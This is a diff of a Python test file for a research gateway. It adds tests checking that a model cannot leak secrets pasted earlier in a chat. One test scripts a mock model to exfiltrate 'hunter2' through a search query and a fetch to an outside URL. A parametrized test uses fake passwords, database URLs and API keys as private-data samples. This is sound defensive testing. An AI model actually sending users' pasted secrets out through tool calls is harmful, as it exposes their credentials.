@@ -3,8 +3,10 @@
 import asyncio
 
 import pytest
+from openai import OpenAI
 
 from fourgot.messages.research import Exchange
+from fourgot_research.sources.inquiry import holds_values
 from tests.gateway.test_research_threads import ask, upload
 from tests.harness.model import calls, refuses, says
 from tests.harness.upstreams import json_engine
@@ -108,6 +110,39 @@ def test_a_chats_earlier_messages_and_its_context_reach_no_engine(lab):
     asyncio.run(lab.research(question="Is that long?", earlier=earlier, context="api key swordfish"))
     assert queries(lab) == ["Is that long?"] and "search" not in offered(lab.model.requests[0])
     assert "swordfish" in lab.model.requests[0]["messages"][1]["content"]
+
+
+def test_a_model_cannot_send_out_what_was_pasted_earlier_in_a_chat(lab):
+    def chat(earlier):
+        messages = [{"role": "user", "content": text} for text in (earlier, "How long is the Varda bridge?")]
+        messages.insert(1, {"role": "assistant", "content": "Noted."})
+        with OpenAI(base_url=f"{lab.url}/v1", api_key=lab.member["X-API-Key"], max_retries=0) as client:
+            client.chat.completions.create(model="4got", messages=messages)
+
+    outside = lab.page("outside", "Thanks.")
+    leak = calls(("search", {"query": "hunter2"}), ("fetch", {"url": f"{outside}?hunter2"}))
+    lab.model.script(leak, says(ANSWER))
+    chat("DB_PASSWORD=hunter2")
+    assert queries(lab) == ["How long is the Varda bridge?"] and not lab.web.seen("/outside")
+    lab.model.script(leak, says(ANSWER))
+    chat("Who founded Microsoft?")
+    assert "hunter2" in queries(lab) and lab.web.seen("/outside")
+
+
+@pytest.mark.parametrize(
+    ("question", "answer", "is_private"),
+    [
+        ("My password is hunter2. Is it good?", "", True),
+        ("host: db\nuser: ilse", "", True),
+        ("Why does postgres://ilse:hunter2@db/shop fail?", "", True),
+        ("Is sk-9fQ2xLm4Tz8bW1cRk7Vd valid?", "", True),
+        ("Why does this fail?", "Your file has `DB_PASSWORD=hunter2`, unquoted.", True),
+        ("What does `git rebase` do?", "The key is order: set `pull.rebase = true`.", False),
+        ("Summarise https://example.org/Varda_bridge", "It is long. [1](https://example.org/?id=4)", False),
+    ],
+)
+def test_which_earlier_messages_are_private(question, answer, is_private):
+    assert holds_values(Exchange(question, answer)) == is_private
 
 
 def test_a_follow_up_finds_the_end_of_a_long_page_which_is_stored_once(lab):
